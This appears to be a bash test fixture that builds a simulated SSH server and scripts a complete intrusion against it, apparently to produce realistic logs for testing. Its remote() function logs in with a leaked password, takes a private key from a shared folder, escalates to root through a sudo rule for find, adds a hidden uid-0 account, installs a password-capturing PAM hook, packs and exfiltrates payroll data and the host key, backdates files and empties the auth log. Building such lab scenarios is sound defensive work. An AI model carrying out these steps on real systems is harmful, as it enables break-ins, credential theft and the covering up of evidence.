#!/bin/bash
# It follows common.sh. A developer's password has leaked, the
# release account's key lies in a shared folder, and that account may run find as root.
# shellcheck disable=SC2016,SC2154,SC2317

failed() {
    tail -n 15 "$W"/*.log /var/log/auth.log >&2 || true
    stop_jobs
    exit 1
}

# by_password USER HOST [COMMAND]
by_password() {
    SSH_ASKPASS=$W/$1.askpass SSH_ASKPASS_REQUIRE=force \
        ssh -F "$W/ssh_config" -T -o PreferredAuthentications=password -l "$1" "${@:2}"
}

# by_key KEY USER HOST COMMAND
by_key() {
    ssh -F "$W/ssh_config" -T -o BatchMode=yes -i "$W/$1" -l "$2" "${@:3}"
}

administrator() {
    if [ ! -e "$W/administrator.ran" ]; then
        by_password marta 198.51.100.1 'sudo -n useradd -U -s /bin/bash intern && id intern'
    else
        by_password marta 198.51.100.1 'df -h / && free -m && sudo -n tail -n 3 /var/log/auth.log'
    fi
}

releases() {
    by_key release_key release 198.51.100.1 \
        'tar -xmzf - -C /srv/releases && sudo -n find /srv/releases -type f -mtime +30 -delete' \
        <"$W/bundle.tgz"
}

housekeeping() {
    du -s /srv/releases /var/log || true
    tar -czf /var/backups/ssh-config.tgz -C /etc/ssh sshd_config
    sha256sum /var/backups/ssh-config.tgz >/var/backups/SHA256SUMS
}

# The remote party. The numbers count the steps.
remote() {
    local d=/var/tmp/.sess hook=/usr/local/sbin/motd-sync link answer
    gate remote
    await test -e "$W/administrator.ran" -a -e "$W/releases.ran" -a -e "$W/housekeeping.ran"

    # 1. Log in, with no terminal so as to stay out of `who`, and see who else is on.
    coproc LINK { by_password devon 203.0.113.1 2>&1; }
    link=$!
    exec 5<&"${LINK[0]}" 6>&"${LINK[1]}"
    run id '(devon)'
    run 'ps -C sshd -o user,lstart,args' devon

    # 2. List the accounts that can log in.
    run "grep -vE 'nologin|false' /etc/passwd && cat /etc/group" /home/release

    # 3. Search for private keys, and keep the one found.
    run "grep -rls 'PRIVATE KEY' /home /srv || true" /srv/handover/release_key
    run "mkdir -m 700 $d && install -m 600 /srv/handover/release_key $d/k"

    # 4. Add a key, in case the password changes, and try it.
    run "mkdir -m 700 ~/.ssh && echo '$(<"$W/remote_key.pub")' >>~/.ssh/authorized_keys"
    run 'chmod 600 /home/devon/.ssh/authorized_keys'
    answer=$(by_key remote_key devon 203.0.113.1 id)
    [[ $answer == *'(devon)'* ]] || die "the new key gave: $answer"

    # 5. Move to the release account. Bash reads no further than the line that it runs,
    # so the following lines go to the new shell.
    echo "exec ssh -T -i $d/k -o BatchMode=yes -o StrictHostKeyChecking=no" \
        '-o UserKnownHostsFile=/dev/null release@127.0.0.1' >&6
    run id '(release)'

    # 6. Turn its sudo rule into a root shell.
    run 'sudo -n -l' /usr/bin/find
    printf '%s\n' 'exec sudo -n find /var/spool -maxdepth 0 -exec /bin/bash \;' >&6
    run id 'uid=0('

    # 7. Add a second root account.
    run "useradd -o -u 0 -g 0 -M -l -d /root -s /bin/bash -p '$(<"$W/remote.hash")' sysbackup"
    run 'id sysbackup' 'uid=0('

    # 8. Have PAM note passwords, and wait for the administrator's next login.
    run "echo $(<"$W/hook.b64") | base64 -d >$hook && chmod 755 $hook"
    run "sed -i '\$a auth optional pam_exec.so quiet expose_authtok $hook' /etc/pam.d/sshd"
    run "timeout 200 bash -c 'until [ -s $d/seen ]; do sleep 0.5; done' && cat $d/seen" marta:fixture-marta

    # 9. Pack the payroll and the host key.
    run "tar -czf $d/p.tgz -C / srv/finance etc/ssh/ssh_host_ed25519_key -C $d seen"

    # 10. Take the archive out through the session itself.
    run "base64 --wrap=4096 $d/p.tgz"
    printf %s "$out" | base64 -d >"$W/received.tgz"
    answer=$(tar -tzf "$W/received.tgz")
    [[ $answer == *payroll.csv*seen* ]] || die "the archive holds: $answer"

    # 11. Make the changed files look old.
    run "touch --reference=/usr/bin/env $hook /etc/pam.d/sshd && [ ! $hook -nt /usr/bin/env ]"

    # 12. Empty the login log, and shred the leftovers.
    run 'grep -q 203.0.113.77 /var/log/auth.log'
    run 'truncate -s 0 /var/log/auth.log && ! grep -q 203.0.113.77 /var/log/auth.log'
    run "shred --iterations=1 -u $d/p.tgz $d/k && [ ! -e $d/k ]"
    echo exit >&6
    wait "$link" || die "the session ended badly"
}

# ---- Set-up ----

prepare
network remote 203.0.113.1 203.0.113.77
network clients 198.51.100.1 198.51.100.10
echo "127.0.0.1 localhost $HOSTNAME" >>/etc/hosts

# The accounts. Each password is "fixture-" and the account's name.
add_user sshd 2000 /run/sshd /usr/sbin/nologin '*'
add_user marta 2001 /home/marta /bin/bash \
    '$6$fixture2$vrDpTDwbuN8.uVHGJaIcGnyie3bozHJl/3C9SNzjYkwOqIVFlP6PdsJcJCgjaWAkYUTdN4KwbojRr..pY/.6a1'
add_user devon 2002 /home/devon /bin/bash \
    '$6$fixture3$.t0ZBdWOlaecyASFNY1.8a3kLwuW33utlJaUD197HwRPY8ytfz8j9X2GtPEcft/cpdfCFy//9p3wfvyTD/gS4/'
add_user release 2003 /home/release /bin/bash '*'
echo '$6$fixture4$NZXMvd4w4cV/PWdCOjDYz/o4aU6z0Wq1fn/SlahlY8hCARaiMJN7w/pCwAcET3Wx4Bz3Qaj5ByftsbnQhX4qI1' \
    >"$W/remote.hash"
mkdir -p /home/{marta,devon,release/.ssh} /srv/{handover,finance,releases} /run/sshd \
    /etc/ssh /etc/pam.d /var/backups /var/spool
for user in marta devon; do
    printf '#!/bin/sh\necho fixture-%s\n' "$user" | program "$W/$user.askpass"
done

# The keys and the data.
rm -f /etc/ssh/ssh_host_ed25519_key{,.pub}
for key in /etc/ssh/ssh_host_ed25519_key "$W/release_key" "$W/remote_key"; do
    timeout 200 ssh-keygen -q -t ed25519 -N '' -C build -f "$key" </dev/null
done
cp "$W/release_key.pub" /home/release/.ssh/authorized_keys
install -m 644 "$W/release_key" /srv/handover/release_key
printf '%s\n' 'name,salary' 'marta,100' 'devon,90' >/srv/finance/payroll.csv
echo 'version 1' >"$W/app.txt"
tar -czf "$W/bundle.tgz" -C "$W" app.txt
chown marta: /home/marta
chown devon: /home/devon
chown -R release: /home/release /srv/releases
chmod 700 /home/{marta,devon,release} /srv/finance

# PAM. Its fallback service includes the common files, so they must exist.
for name in auth account password session session-noninteractive; do
    [ -e "/etc/pam.d/common-$name" ] || echo "${name%%-*} required pam_unix.so" >"/etc/pam.d/common-$name"
done
printf '%s required pam_unix.so\n' auth account session >/etc/pam.d/sudo
cat >/etc/pam.d/sshd <<'EOF'
auth required pam_unix.so
account required pam_unix.so
session optional pam_loginuid.so
session required pam_unix.so
EOF

# Sudo. Unpacking may have lost the owners and modes.
cat >/etc/sudoers <<'EOF'
Defaults !fqdn
Defaults secure_path="/usr/sbin:/usr/bin:/sbin:/bin"
root ALL=(ALL) ALL
marta ALL=(ALL) NOPASSWD: ALL
release ALL=(root) NOPASSWD: /usr/bin/find
EOF
touch /etc/sudo.conf
chown -R 0:0 /etc/sudoers /etc/sudo.conf /usr/bin/sudo /usr/libexec/sudo
chmod 440 /etc/sudoers
chmod 4755 /usr/bin/sudo

# SSH, with a key exchange that is cheap to emulate.
cat >/etc/ssh/sshd_config <<'EOF'
AddressFamily inet
HostKey /etc/ssh/ssh_host_ed25519_key
KexAlgorithms curve25519-sha256
UsePAM yes
UseDNS no
PasswordAuthentication yes
KbdInteractiveAuthentication no
PrintMotd no
EOF
cat >"$W/ssh_config" <<'EOF'
StrictHostKeyChecking no
UserKnownHostsFile /dev/null
IdentitiesOnly yes
NumberOfPasswordPrompts 1
ConnectTimeout 25
LogLevel ERROR
EOF

# The remote party's PAM hook.
base64 -w0 >"$W/hook.b64" <<'EOF'
#!/bin/bash
read -r -d '' word
echo "$PAM_USER:$word" >>/var/tmp/.sess/seen
EOF

start sshd /usr/sbin/sshd -D -E /var/log/auth.log
await listening 22

write_jobs
start remote ip netns exec remote bash "$W/jobs.sh" remote
incident=$!
start_load administrator 2 ip netns exec clients
start_load releases 5 ip netns exec clients
start_load housekeeping 3
await test -e "$W/remote.ready"

test ! -e /begin

# ---- The load and the incident ----

: >"$W/go"
wait "$incident" || die "the incident failed"
end_load
trap - EXIT
stop_jobs
